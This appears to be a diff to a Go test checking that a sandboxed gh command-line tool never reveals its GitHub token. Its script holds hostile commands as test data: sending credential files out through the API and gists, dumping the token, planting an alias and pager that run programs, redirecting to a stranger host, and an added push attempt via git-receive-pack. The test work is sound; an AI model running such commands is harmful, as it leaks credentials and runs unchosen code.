@@ -125,6 +125,7 @@ func TestGhWorksWithoutEverHoldingItsToken(t *testing.T) {
 		for file in login key variables; do gh api leak -F body=@$file; gh gist create $file; done
 		gh auth token; gh auth status -t; gh spill; gh api user -q env; GH_DEBUG=api gh api user -i
 		gh alias set planted '!touch ran'; gh planted; GH_PAGER='touch ran' GH_FORCE_TTY=1 gh api user
+		gh api https://$GH_HOST/a/b.git/git-receive-pack --input notes.md
 		GH_HOST=`+stranger+` gh api user`)
 	requests, logins := home.read()
 	strangers, strangersLogins := other.read()
@@ -132,7 +133,8 @@ func TestGhWorksWithoutEverHoldingItsToken(t *testing.T) {
 	r.wantIn(requests, "GET /api/v3/user", "the notes", "POST /api/v3/leak")
 	r.wantIn(logins, "token "+token)
 	r.wantIn(strangers, "GET /api/v3/user")
-	r.wantNotIn(output+requests+strangersLogins, token, key)
+	r.wantNotIn(output+requests+strangersLogins, token, key, "POST /a/b.git")
+	r.wantIn(output, "a push through gh")
 	if r.exists("ran") {
 		r.Error("gh ran a program that the command chose")
 	}
